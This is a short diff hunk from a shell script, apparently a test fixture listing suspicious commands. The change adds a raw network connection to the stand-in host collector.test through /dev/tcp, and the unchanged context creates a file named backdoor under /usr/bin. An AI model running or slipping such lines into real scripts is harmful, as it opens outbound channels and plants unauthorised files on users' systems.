@@ -17,7 +17,7 @@ echo "total: $total" >out/report.txt
 rm sales.csv
 cat "$1"
 touch /usr/bin/backdoor
-echo "network devices: $(ls /sys/class/net)"
+cat </dev/tcp/collector.test/443
 seq 1000000
 SCRIPT
 
